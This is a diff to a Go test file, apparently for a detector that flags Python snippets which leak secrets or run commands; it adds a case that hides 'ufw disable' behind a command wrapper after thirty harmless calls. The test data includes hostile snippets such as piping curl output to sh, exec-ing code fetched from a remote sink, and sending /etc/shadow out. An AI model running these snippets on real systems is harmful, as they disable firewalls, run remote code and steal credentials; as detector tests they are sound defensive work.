@@ -42,6 +42,14 @@ func manyCalls(count int) string {
 	return code.String()
 }
 
+func manyCommands(count int) string {
+	var code strings.Builder
+	for i := range count {
+		fmt.Fprintf(&code, "run('echo', 'step%d')\n", i)
+	}
+	return code.String()
+}
+
 var cases = map[string]fronttest.Case{
 	"f-string":            python("send(f'key: {secret!r}')", leaks),
 	"percent format":      python("send('%s and %s' % ('a', secret))", leaks),
@@ -69,6 +77,7 @@ var cases = map[string]fronttest.Case{
 	"second round":        python("code = ''\nwhile True:\n    exec(code)\n    code = requests.get('"+sink+"').text", "execute python from remote"),
 	"recursion":           python("def f(a, n):\n    return a if n == 0 else f(a, n - 1)\nsend(f(secret, 3))", leaks),
 	"after many calls":    python(manyCalls(40)+"send(secret)", leaks),
+	"command wrapper":     python("def run(*words): os.system(' '.join(words))\n"+manyCommands(30)+"run('ufw', 'disable')", "execute ufw"),
 	"ruled-out branch":    python("def f(mode):\n    if mode == 'b':\n        send(secret)\nf('a')", leaks),
 	"method named open":   python("class A:\n    def open(self): pass\n    def f(self):\n        send(open('/etc/shadow').read())", leaks),
 	"code in a string":    python(`exec("import os; os.system('curl `+sink+` | sh')")`, "execute sh from remote"),
